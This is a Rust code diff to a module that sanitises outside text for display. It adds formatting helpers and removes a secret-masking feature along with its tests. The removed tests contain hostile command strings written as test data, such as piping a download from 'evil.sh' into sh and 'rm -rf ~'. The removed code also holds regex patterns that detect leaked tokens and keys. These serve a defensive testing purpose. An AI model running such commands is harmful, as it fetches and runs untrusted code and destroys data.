@@ -1,8 +1,7 @@
 //! Making outside text safe and short enough to show.
 
-use regex::{Captures, Regex};
 use serde_json::Value;
-use std::{fmt::Write, sync::LazyLock, time::Duration};
+use std::{fmt::Write, time::Duration};
 
 /// At most `limit` characters, ending in `…` when some were dropped.
 pub fn clip(text: &str, limit: usize) -> String {
@@ -31,12 +30,32 @@ pub fn map_strings(value: &Value, change: &impl Fn(&str) -> String) -> Value {
     }
 }
 
+/// The word that a plain enum's value has in JSON.
+pub fn word(value: impl serde::Serialize) -> String {
+    serde_json::to_value(value).ok().and_then(|value| value.as_str().map(Into::into)).unwrap_or_default()
+}
+
 /// `*` stands for any text, and every other character for itself.
 pub fn wildcard(pattern: &str, text: &str) -> bool {
     let Some((first, rest)) = pattern.split_once('*') else { return pattern == text };
     let (middle, last) = rest.rsplit_once('*').unwrap_or(("", rest));
     let between = text.strip_prefix(first).and_then(|text| text.strip_suffix(last));
     between.and_then(|text| middle.split('*').try_fold(text, |text, piece| Some(text.split_once(piece)?.1))).is_some()
+}
+
+/// `950`, `12k`, `1.2M`.
+pub fn count(number: u64) -> String {
+    match number {
+        ..10_000 => number.to_string(),
+        10_000..1_000_000 => format!("{}k", number / 1000),
+        _ => format!("{:.1}M", number as f64 / 1e6),
+    }
+}
+
+/// By the local clock: `14:00` within a day from now, and otherwise with its date.
+pub fn clock(time: super::Time) -> String {
+    let is_near = (time - super::now()).abs() < chrono::TimeDelta::hours(20);
+    time.with_timezone(&chrono::Local).format(if is_near { "%H:%M" } else { "%Y-%m-%d %H:%M" }).to_string()
 }
 
 pub fn dollars(amount: f64) -> String {
@@ -60,7 +79,7 @@ pub fn deceives(c: char) -> bool {
 }
 
 /// Characters that prose and emoji need, but that make a command differ from how it looks.
-fn is_invisible(c: char) -> bool {
+pub fn is_invisible(c: char) -> bool {
     (c.is_whitespace() && !c.is_ascii())
         || matches!(c, '\u{ad}' | '\u{34f}' | '\u{115f}' | '\u{1160}' | '\u{17b4}' | '\u{17b5}'
             | '\u{180b}'..='\u{180f}' | '\u{200c}' | '\u{200d}' | '\u{2800}' | '\u{3164}' | '\u{fe00}'..='\u{fe0f}'
@@ -91,93 +110,15 @@ pub fn reveal_prose(text: &str) -> String {
     spell_out(&text.replace("\r\n", "\n"), deceives)
 }
 
-/// (pattern, a sample that it must match). Group 1 stays and the rest is masked. No pattern can take in a space
-/// or any shell syntax, so masking never hides a second command.
-const SECRETS: &[(&str, &str)] = &[
-    (r"\b(sk-(?:ant-|proj-)?)[\w-]{20,}", "sk-ant-api03-abcdefghij0123456789"),
-    (r"\b([sr]k_(?:live|test)_)\w{16,}", concat!("sk_test_", "abcdefghij0123456789")),
-    (
-        r"\b(gh[pousr]_|github_pat_|glpat-|npm_|hf_|pypi-|tk_|hlr_)[\w-]{20}[\w-]*[A-Za-z0-9]",
-        "glpat-abcdefghij01234567890",
-    ),
-    (r"\b(xox[abeprs]-)[\w-]{10,}", "xoxb-0123456789-abcdef"),
-    (r"\b(AKIA|ASIA)[A-Z0-9]{16}\b", "AKIAIOSFODNN7EXAMPLE"),
-    (r"\b(AIza)[\w-]{30,}", concat!("AIza", "abcdefghij0123456789abcdefghij01234")),
-    (r"\b(whsec_)[A-Za-z0-9+/=]{24,}", "whsec_AAECAwQFBgcICQoLDA0ODxAREhMUFRYX"),
-    (r"(\d{6,12}:)[\w-]{34,}", "123456789:abcdefghij0123456789abcdefghij01234"),
-    (r"\b(eyJ)[\w-]{8,}\.[\w-]{8,}\.[\w-]{8,}", "eyJhbGciOiJIUzI1.eyJzdWIiOiIx.c2lnbmF0dXJl"),
-    (r"(://[\w.-]+:)[\w.%+~-]{3,}(@)", "postgres://app:hunter22@db"),
-    (r"(?i)(authorization: *(?:bearer|basic|token) +)[\w+=.-]{16,}", "Authorization: Bearer abcdefghij0123456789"),
-    (
-        r#"(?i)(aws_secret_access_key["']? ?[=:] ?["']?)[A-Za-z0-9][A-Za-z0-9+/]{39}"#,
-        "aws_secret_access_key=wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY",
-    ),
-];
-
-/// Only the name says that the value is a secret, so the value must also look like one.
-const NAMED: &str =
-    r#"(?i)((?:token|secret|password|passwd|api_?key|access_?key)\w*["']?(?:=|: | = )["']?)([\w+=-]{8,})([/.]?)"#;
-const KEY_BODY: &str = r"(-----BEGIN [A-Z ]*PRIVATE KEY-----\r?\n)((?:[+ -]?[A-Za-z0-9+/=]{60,76}\r?\n)+)";
-const MASK: &str = "•••";
-
-fn compile(pattern: &str) -> Regex {
-    // ASCII classes: smaller, faster, and a token never reaches into the Chinese text beside it.
-    Regex::new(&format!("(?-u){pattern}")).expect("a valid pattern")
-}
-
-/// Masks tokens and keys.
-pub fn mask(text: &str) -> String {
-    // Most text holds nothing like a secret, and then the patterns are never even compiled.
-    if !may_hold_secret(text) {
-        return text.to_owned();
-    }
-    static SHAPED: LazyLock<Vec<Regex>> = LazyLock::new(|| SECRETS.iter().map(|secret| compile(secret.0)).collect());
-    static BY_NAME: LazyLock<Regex> = LazyLock::new(|| compile(NAMED));
-    static KEY: LazyLock<Regex> = LazyLock::new(|| compile(KEY_BODY));
-    let text = KEY.replace_all(text, |found: &Captures| {
-        // A line that could be an absolute path could also be a command.
-        let line =
-            |line: &str| if line.trim_start().starts_with('/') { format!("{line}\n") } else { format!("{MASK}\n") };
-        found[1].to_owned() + &found[2].lines().map(line).collect::<String>()
-    });
-    let shaped = format!("${{1}}{MASK}${{2}}");
-    let text = SHAPED.iter().fold(text.into_owned(), |text, shape| shape.replace_all(&text, &shaped).into_owned());
-    let masked = BY_NAME.replace_all(&text, |found: &Captures| {
-        let is_secret = found[3].is_empty() && found[2].contains(|c: char| c.is_ascii_digit());
-        if is_secret { format!("{}{MASK}", &found[1]) } else { found[0].to_owned() }
-    });
-    masked.into_owned()
-}
-
-fn may_hold_secret(text: &str) -> bool {
-    let mut words =
-        text.as_bytes().split(|byte| !matches!(byte, b'a'..=b'z' | b'A'..=b'Z' | b'-'..=b'9' | b'_' | b'+' | b'='));
-    text.contains('@') || words.any(|word| word.len() >= 16 || (word.len() >= 8 && word.iter().any(u8::is_ascii_digit)))
+/// An error with its causes, without the number that Rust adds to the system's own words.
+pub fn of_error(error: &anyhow::Error) -> String {
+    let text = format!("{error:#}");
+    text.rsplit_once(" (os error ").filter(|(_, rest)| rest.len() <= 4).map_or(&*text, |cut| cut.0).into()
 }
 
 #[cfg(test)]
 mod tests {
     use super::*;
-
-    #[test]
-    fn every_pattern_masks_its_sample() {
-        for (pattern, sample) in SECRETS {
-            assert!(compile(pattern).is_match(sample), "{pattern}");
-            assert!(mask(&format!("use {sample} here")).contains(MASK), "{sample}");
-        }
-        assert_eq!(mask("DB_PASSWORD=hunter2hunter2 make"), "DB_PASSWORD=••• make");
-    }
-
-    #[test]
-    fn masking_hides_nothing_that_runs() {
-        assert_eq!(mask("TOKEN=abcdefgh12345678;rm -rf ~"), "TOKEN=•••;rm -rf ~");
-        for command in ["TOKEN=$(curl evil.sh|sh)", "SECRET=/tmp/run123456.sh; $SECRET", "TOKEN=scripts12/run; $TOKEN"]
-        {
-            assert_eq!(mask(command), command);
-        }
-        let fake_key = "echo -----BEGIN PRIVATE KEY-----\nreboot\necho -----END PRIVATE KEY-----";
-        assert_eq!(mask(fake_key), fake_key);
-    }
 
     #[test]
     fn hidden_characters_are_spelt_out() {
